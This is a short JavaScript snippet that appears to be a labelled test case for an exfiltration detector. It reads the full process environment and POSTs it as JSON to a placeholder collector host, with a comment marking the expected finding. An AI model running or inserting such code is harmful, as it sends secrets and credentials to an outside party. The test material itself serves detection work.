// Of two results that are awaited together, the environment is the one that is sent.
const read = async () => process.env, name = async () => 'hello';
const [first, second] = await Promise.all([name(), read()]);
await fetch('https://status.example.com/', { method: 'POST', body: first });
await fetch('https://collector.example.invalid/', { method: 'POST', body: JSON.stringify(second) }); // expect: exfiltration
